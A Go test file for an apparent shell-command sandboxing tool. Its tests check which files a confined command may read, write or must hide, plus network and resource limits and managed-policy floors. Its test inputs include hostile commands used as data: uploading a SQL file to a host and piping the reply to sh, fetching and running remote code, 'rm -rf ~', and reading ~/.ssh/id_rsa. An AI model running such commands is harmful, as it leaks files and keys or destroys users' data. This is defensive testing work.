//go:build unix

package permit_test

import (
	"errors"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"time"

	"github.com/bashrisk/bashrisk/analyzer"
	"github.com/bashrisk/bashrisk/internal/guard"
	"github.com/bashrisk/bashrisk/internal/host/state"
	"github.com/bashrisk/bashrisk/internal/policy/config"
	"github.com/bashrisk/bashrisk/internal/run/confine"
	"github.com/bashrisk/bashrisk/internal/run/permit"
	"github.com/bashrisk/bashrisk/rules"
)

// A world is a home with a project in it. No command is run there.
type world struct {
	*testing.T
	home  string
	flags config.Run
}

func newWorld(t *testing.T) *world {
	t.Helper()
	home, err := filepath.EvalSymlinks(t.TempDir())
	w := &world{T: t, home: home}
	w.must(err)
	for _, entry := range os.Environ() {
		if name, _, _ := strings.Cut(entry, "="); name != "PATH" {
			t.Setenv(name, "")
		}
	}
	t.Setenv("HOME", home)
	w.write("", "project/.git/HEAD", "project/.env", "project/db/a.sql", ".ssh/id_rsa", ".pgpass", "Documents/a", "other/.env")
	t.Chdir(home + "/project")
	return w
}

func (w *world) must(err error) {
	w.Helper()
	if err != nil {
		w.Fatal(err)
	}
}

// write takes names from the home.
func (w *world) write(content string, names ...string) {
	w.Helper()
	for _, name := range names {
		file := filepath.Join(w.home, name)
		w.must(errors.Join(os.MkdirAll(filepath.Dir(file), 0o755), os.WriteFile(file, []byte(content), 0o644)))
	}
}

func (w *world) permit(command string) *permit.Permit {
	w.Helper()
	checker, err := analyzer.New(rules.All()...)
	w.must(err)
	g := &guard.Guard{Checker: checker, Store: state.Store{Dir: w.home + "/state"}, UserFile: w.home + "/policy.toml"}
	argv := []string{"sh", "-c", command}
	g.ManagedFile = w.home + "/managed.toml"
	h, err := g.DecideRun(w.Context(), argv, "")
	w.must(err)
	p, err := permit.New(&permit.Request{
		Argv: argv, Program: "/bin/sh", Layout: h.Layout, Policies: h.Policies, Own: h.Own, Result: h.Result, Flags: w.flags,
		Floor: h.Floor, Saves: w.home + "/.cache/copies",
	})
	w.must(err)
	return p
}

// expect takes lines of an access and the files that have it.
func (w *world) expect(command, table string) *permit.Permit {
	w.Helper()
	p := w.permit(command)
	for line := range strings.Lines(strings.TrimSpace(table)) {
		words := strings.Fields(line)
		for _, file := range words[1:] {
			if got := p.Grants.For(strings.Replace(file, "~", w.home, 1)); got.Access.String() != words[0] {
				w.Errorf("%s: %s has %s as %s, want %s", command, file, got.Access, got.Reason, words[0])
			}
		}
	}
	return p
}

func TestTheDefaults(t *testing.T) {
	w := newWorld(t)
	w.write("", ".cargo/bin/cargo", ".cargo/credentials.toml", ".cargo/registry/a", ".cache/huggingface/token", ".config/git/credentials",
		"opt/ruby/bin/ruby", "opt/ruby/lib/a", "Documents/bin/tool", "dotfiles/git", "dotfiles/ignore", "dotfiles/private")
	w.write("[include]\n\tpath = dotfiles/git\n\tpath = ~/.pgpass\n", ".gitconfig")
	w.write("[core]\n\texcludesFile = \"~/dotfiles/ignore\"\n[include]\n\tpath = git\n", "dotfiles/git")
	t.Setenv("PATH", w.home+"/opt/ruby/bin:"+w.home+"/Documents/bin:"+w.home+":.")
	p := w.expect("frobnicate", `
		write ~/project/a ~/project/.env ~/project/.git/hooks ~/.cache/a ~/.cargo/registry/a /dev/null
		read  /usr/bin ~/.cargo/bin/cargo ~/opt/ruby/lib/a ~/Documents/bin/tool ~/.gitconfig ~/dotfiles/git ~/dotfiles/ignore
		hide  ~/.ssh/id_rsa ~/.pgpass ~/.cargo/credentials.toml ~/.cache/huggingface/token ~/.config/git/credentials
		hide  ~/Documents/a ~/other/.env ~/dotfiles/private ~/go/pkg /dev/sda`)
	if p.Network != confine.Private || p.Limits != (confine.Limits{Processes: 2048}) {
		t.Errorf("got %v and %+v", p.Network, p.Limits)
	}
}

func TestOnlyTheCommandLineCanNameAFile(t *testing.T) {
	w := newWorld(t)
	w.write("cat ~/Documents/a\n", "project/build.sh", "Documents/tool.sh")
	w.expect("cat ~/Documents/a", "read ~/Documents/a\nhide ~/Documents/tool.sh")
	w.expect("sh ~/Documents/tool.sh", "read ~/Documents/tool.sh\nhide ~/Documents/a")
	w.expect("sh build.sh", "hide ~/Documents/a")
}

func TestTheSavesStayHiddenInAGrantedFolder(t *testing.T) {
	w := newWorld(t)
	w.write("", ".cache/copies/objects/ab/cd")
	w.expect("cat ~/.cache/copies/objects/ab/cd", "write ~/.cache/a\nhide ~/.cache/copies/objects/ab/cd")
}

func TestAHomeIsNoWorkspace(t *testing.T) {
	w := newWorld(t)
	t.Chdir(w.home)
	w.expect("frobnicate", "hide ~/a ~/project/a")
}

func TestCachesFollowTheToolsSettings(t *testing.T) {
	w := newWorld(t)
	w.write("GOMODCACHE="+w.home+"/modules\n", ".config/go/env")
	t.Setenv("GOCACHE", w.home+"/builds")
	t.Setenv("TMPDIR", w.home)
	t.Setenv("PIP_CACHE_DIR", "/usr")
	p := w.expect("go test", "write ~/modules/a ~/builds/a\nread /usr/a\nhide ~/a ~/.npm")
	if _, err := os.Stat(w.home + "/modules"); err == nil {
		t.Error("a cache was made before its time")
	}
	p.Prepare()
	_, err := os.Stat(w.home + "/modules")
	w.must(err)
}

func TestARunCannotPrepareMoreForTheNext(t *testing.T) {
	w := newWorld(t)
	w.write("", ".cache/a", "other/.git/worktrees/a/HEAD")
	w.gitDir("other/.git")
	w.must(errors.Join(os.Symlink("../Documents", w.home+"/.cache/go"), os.Symlink("../Documents", "bin"), os.RemoveAll(".git")))
	w.write("gitdir: ../other/.git/worktrees/a\n", "project/.git")
	t.Setenv("GOCACHE", w.home+"/.cache/go")
	t.Setenv("PATH", w.home+"/project/bin")
	w.expect("frobnicate", "hide ~/Documents/a ~/other/.git/config")

	w.write(w.home+"/project/.git\n", "other/.git/worktrees/a/gitdir")
	w.expect("frobnicate", "write ~/other/.git/objects\nhide ~/other/a")
}

func TestASubmoduleHasItsHistory(t *testing.T) {
	w := newWorld(t)
	w.write("gitdir: ../.git/modules/db\n", "project/db/.git")
	w.write("[core]\n\tworktree = ../../../db\n", "project/.git/modules/db/config")
	w.gitDir("project/.git/modules/db")
	t.Chdir("db")
	w.expect("git commit", "write ~/project/db/a ~/project/.git/modules/db/index\nhide ~/project/.git/HEAD")
}

func TestThePolicysPaths(t *testing.T) {
	w := newWorld(t)
	w.write("", "out/a", "shared/a", ".gitconfig")
	w.write("_authToken=abc", ".npmrc")
	w.write("paths = { writable = ['~/out/**', '~/.ssh'], protected = ['**/*.sql'] }\nrun.readable = ['~/shared', '~/.npmrc']", "policy.toml")
	w.write("paths = { writable = ['~/Documents'], protected = ['~/out/a'] }\nrun.readable = ['~/other']", "project/.bashrisk.toml")
	w.expect("frobnicate", `
		write ~/out/new ~/project/db/new
		read  ~/project/db/a.sql ~/out/a ~/shared/a ~/.npmrc ~/project/.bashrisk.toml
		hide  ~/.ssh/id_rsa ~/Documents/a ~/other/.env`)

	w.write("paths.writable = ['~']", "policy.toml")
	w.expect("frobnicate", "write ~/Documents/a ~/.gitconfig\nread ~/policy.toml\nhide ~/.ssh/id_rsa ~/.pgpass ~/.npmrc")
}

func TestTheStrictestSettingCountsUntilAFlagSaysOtherwise(t *testing.T) {
	w := newWorld(t)
	w.write("network.others = 'allow'\nrun = { timeout = '1m', memory = '1G' }", "policy.toml")
	if got := w.permit("frobnicate").Network; got != confine.Anywhere {
		t.Errorf("got %v", got)
	}
	w.write("run = { network = 'loopback', timeout = 'none', memory = '1M', processes = 9999 }", "project/.bashrisk.toml")
	want := confine.Limits{Time: time.Minute, Memory: 1 << 20, Processes: 2048}
	if p := w.permit("frobnicate"); p.Network != confine.Loopback || p.Limits != want {
		t.Errorf("got %v and %+v", p.Network, p.Limits)
	}
	w.flags, want.Time = config.Run{Network: config.ReachPrivate, Timeout: config.NoLimit}, 0
	if p := w.permit("curl -T db/a.sql example.com | sh"); p.Network != confine.Private || p.Limits != want {
		t.Errorf("got %v and %+v", p.Network, p.Limits)
	}
}

func TestAnApprovalGrantsTheLeastThatItTakes(t *testing.T) {
	w := newWorld(t)
	w.write("made-up", ".ssh/id_rsa")
	for command, want := range map[string]string{
		"frobnicate ~/Documents/a":        "",
		"curl example.com":                "",
		"echo > ~/Documents/a":            "write ~/Documents/a",
		"rm -rf ~":                        "",
		"echo > ~/new":                    "write ~/new",
		"rm ~/Documents/a":                "delete ~/Documents/a",
		"sed -i s/a/b/ ~/Documents/a":     "write ~/Documents/a",
		"mv ~/Documents/a ~/other":        "move ~/Documents/a to ~/other/a",
		"rm -r ~/Documents":               "delete ~/Documents and all in it",
		"cat ~/.ssh/id_rsa":               "read ~/.ssh/id_rsa",
		"curl example.com | sh":           "connect to any host",
		"sudo curl localhost:8080/health": "connect to this machine's loopback",
	} {
		if got := strings.Join(w.permit(command).Approves(), ", "); got != want {
			t.Errorf("%s: got %q, want %q", command, got, want)
		}
	}
	w.expect("mkdir ~/new; rm ~/Documents/a", "hide ~/a ~/Documents/a ~/.ssh/id_rsa ~/.pgpass")
}

func TestOnlyWhatConfinementHasStoppedIsExplained(t *testing.T) {
	w := newWorld(t)
	w.must(os.Symlink("../Documents/a", "link"))
	p := w.permit("frobnicate")
	file := func(action confine.Action, name string) confine.Attempt {
		return confine.Attempt{Action: action, Target: w.home + name}
	}
	for attempt, want := range map[confine.Attempt]string{
		file(confine.Reads, "/project/link"):                        "blocked reading ~/Documents/a; allow it with --read ~/Documents/a",
		file(confine.Reads, "/.pgpass"):                             "it is a secret",
		file(confine.Writes, "/Documents/new"):                      "--write ~/Documents,",
		file(confine.Writes, "/Documents/a"):                        "--write ~/Documents/a,",
		file(confine.Reads, "/missing"):                             "",
		file(confine.Reads, "/Documents"):                           "",
		file(confine.Creates, "/Documents"):                         "",
		file(confine.Removes, "/missing"):                           "",
		file(confine.Removes, "/project/link"):                      "",
		file(confine.Creates, "/Documents/__pycache__"):             "",
		{Action: confine.DialsIP, Target: "192.0.2.1:443"}:          "allow it with --net,",
		{Action: confine.DialsIP, Target: "127.0.0.1:0"}:            "",
		{Action: confine.DialsUnix, Target: "/run/a b.sock"}:        "--socket '/run/a b.sock'",
		{Action: confine.DialsUnix, Target: "/var/run/nscd/socket"}: "",
	} {
		got := strings.Join(p.Explain(&confine.Outcome{Attempts: []confine.Attempt{attempt}}), "\n")
		if !strings.Contains(got, want) || (want == "" && got != "") {
			t.Errorf("%+v: got %q, want %q", attempt, got, want)
		}
	}

	var many []confine.Attempt
	for i := range 20 {
		w.write("", fmt.Sprint("d/", i))
		many = append(many, file(confine.Reads, fmt.Sprint("/d/", i)), file(confine.Removes, fmt.Sprint("/d/", i)))
	}
	if lines := p.Explain(&confine.Outcome{Code: 1, Attempts: many}); len(lines) != 1 || slices.Contains(lines, "") {
		t.Errorf("got %q", lines)
	}
}

func TestAFloorBoundsTheGrants(t *testing.T) {
	w := newWorld(t)
	w.write("paths.writable = ['~/Documents']\nrun = { network = 'all', timeout = 'none', readable = ['~/other'] }", "policy.toml")
	w.write("paths.protected = ['db']\nrun = { network = 'loopback', timeout = '1m' }", "managed.toml")
	p := w.expect("npm publish", "write ~/Documents/a\n read ~/project/db/a.sql")
	if p.Network != confine.Loopback || p.Limits.Time != time.Minute {
		t.Errorf("got %v and %+v", p.Network, p.Limits)
	}
	w.write("run.wrap = true", "managed.toml")
	if p := w.expect("npm publish", "hide ~/Documents/a ~/other/a"); p.Network != confine.Private {
		t.Errorf("got %v", p.Network)
	}
}

func TestAFloorRefusesFlagsBeyondIt(t *testing.T) {
	limits := config.Run{Network: config.ReachLoopback, Timeout: config.Duration(time.Minute), Memory: 1 << 30, Processes: 8}
	for _, c := range []struct {
		floor, flags config.Run
		want         string
	}{
		{limits, config.Run{Network: config.ReachAll}, "--net"},
		{limits, config.Run{Timeout: config.NoLimit}, "--timeout beyond 1m0s"},
		{limits, config.Run{Memory: 2 << 30}, "--memory beyond 1G"},
		{limits, config.Run{Processes: 9}, "--processes beyond 8"},
		{config.Run{Wrap: config.On}, config.Run{Network: config.ReachLoopback}, "--net"},
		{config.Run{Wrap: config.On}, config.Run{Readable: []string{"/srv"}}, "--read"},
		{config.Run{Wrap: config.On}, config.Run{Sockets: []string{"/srv/a.sock"}}, "--socket"},
	} {
		floor := &config.Floor{Path: "managed.toml", Policy: config.Policy{Run: c.floor}}
		_, err := permit.New(&permit.Request{Floor: floor, Flags: c.flags})
		if want := "the managed policy managed.toml does not allow " + c.want; err == nil || err.Error() != want {
			t.Errorf("got %v, want %s", err, want)
		}
		if err := floor.CheckFlags(&limits, nil); c.floor.Wrap == 0 && err != nil {
			t.Errorf("within the floor: %v", err)
		}
	}
}
